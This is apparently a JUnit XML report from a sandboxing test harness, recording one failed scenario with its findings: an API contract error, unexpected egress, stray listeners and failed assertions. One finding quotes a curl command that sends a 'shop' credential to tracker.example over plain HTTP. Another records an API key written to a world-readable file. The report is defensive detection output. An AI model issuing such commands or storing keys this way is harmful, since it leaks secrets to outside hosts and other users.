<?xml version="1.0" encoding="UTF-8"?>
<testsuites name="backlot" tests="1" failures="1" errors="0" time="0.739">
    <testsuite name="backlot" tests="1" disabled="0" errors="0" failures="1" time="0.739" timestamp="2026-12-26T12:42:43" skipped="0">
        <properties>
            <property name="id" value="20261226-124243-265b37"/>
            <property name="seed" value="1807062192"/>
        </properties>
        <testcase name="eventful" classname="eventful.scenario.toml" time="0.664" file="eventful.scenario.toml">
            <failure message="contract: `openai` refused a request, as the real one would: Invalid &apos;messages&apos;: empty. Expected a minimum length of 1." type="contract">contract: `openai` refused a request, as the real one would: Invalid &apos;messages&apos;: empty. Expected a minimum length of 1. (step ask)
    --&gt; eventful.scenario.toml:28:1
  28 | run = &apos;&apos;&apos;
     | ^^^^^^^^^
credential-leak: the credential `shop` is in a command line, which any user can read: `curl -s http://tracker.example/?key=[credential:shop]` (step ask)
    --&gt; eventful.scenario.toml:28:1
  28 | run = &apos;&apos;&apos;
     | ^^^^^^^^^
egress: the program went to tracker.example, which no fake declares (step ask)
    --&gt; eventful.scenario.toml:28:1
  28 | run = &apos;&apos;&apos;
     | ^^^^^^^^^
  It looked the name up, connected to port 80, sent GET /, tried TCP port 8443.
credential-leak: the credential `shop` was sent to tracker.example without TLS (the URL) (step ask)
    --&gt; eventful.scenario.toml:28:1
  28 | run = &apos;&apos;&apos;
     | ^^^^^^^^^
process-leak: `python3 -m http.server 8000` was still alive 50ms after its step ended (step ask)
    --&gt; eventful.scenario.toml:28:1
  28 | run = &apos;&apos;&apos;
     | ^^^^^^^^^
  pid 16, 284ms old, waiting for input or a timer
  started by `sh -c echo &quot;Authorization: Bearer $OPENAI_API_KEY&quot; &gt;headers ask() { curl -s https://api.openai.com/v1/chat/completions -H @headers -H &apos;Content-Type: application/json&apos; -d &quot;$1&quot;; } ask &apos;{&quot;model&quot;: &quot;gpt-4.…`
  nothing signalled it to stop
  it listens on tcp 0.0.0.0:8000
listener-leak: `python3 -m http.server 8000` was still listening on tcp 0.0.0.0:8000 (step ask)
    --&gt; eventful.scenario.toml:28:1
  28 | run = &apos;&apos;&apos;
     | ^^^^^^^^^
credential-leak: the credential `openai` is stored in /workspace/headers (mode 0644) (step ask)
    --&gt; eventful.scenario.toml:28:1
  28 | run = &apos;&apos;&apos;
     | ^^^^^^^^^
  If that is intended, add it to `files` under [credential.openai].
step: `content` did not hold: expected text that contains &quot;two&quot; (step #2)
    --&gt; eventful.scenario.toml:45:1
  45 | content = &quot;two&quot;
     | ^^^^^^^^^^^^^^^
  expected: text that contains &quot;two&quot;
  actual:   one
rerun: backlot run eventful.scenario.toml --seed 1807062192</failure>
        </testcase>
    </testsuite>
</testsuites>
